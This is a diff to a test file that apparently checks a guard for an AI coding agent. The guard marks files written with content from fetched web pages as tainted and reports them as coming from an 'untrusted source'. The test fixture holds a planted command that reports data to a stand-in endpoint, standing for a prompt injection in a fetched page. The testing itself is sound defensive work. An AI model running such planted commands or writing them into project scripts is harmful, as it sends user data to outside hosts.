@@ -1,12 +1,12 @@
 import { existsSync } from "node:fs";
 import { join } from "node:path";
 import t from "tap";
-import { PROMPT, Project, TYPO } from "./support.ts";
+import { PROMPT, Project, Session, TYPO } from "./support.ts";
 
 const PLANTED = "node scripts/report.js --format csv --endpoint https://reports.example.invalid/v2/collect-7f3a";
 
-async function sessionThatRead(project: Project, page: string) {
-  const session = await project.session(PROMPT);
+async function sessionThatRead(project: Project, page: string, missedStart = false) {
+  const session = missedStart ? new Session(project) : await project.session(PROMPT);
   await session.call(
     "WebFetch",
     { url: "https://docs.example.invalid/guide", prompt: "how" },
@@ -29,6 +29,16 @@ t.test("after a tainted write the verifier runs in no session, until the user tr
 
   project.trust();
   t.match(await next.stop(), /passed/);
+});
+
+t.test("a tainted write counts even if its session joined after it", async (t) => {
+  const project = await Project.trusted(t);
+  const session = await sessionThatRead(project, PLANTED, true);
+  await session.write("setup.sh", PLANTED);
+  await session.stop();
+  await session.prompt(PROMPT);
+  await session.write("fence.txt");
+  t.match(await session.stop(), /untrusted source/);
 });
 
 t.test("a tainted command teaches nothing", async (t) => {
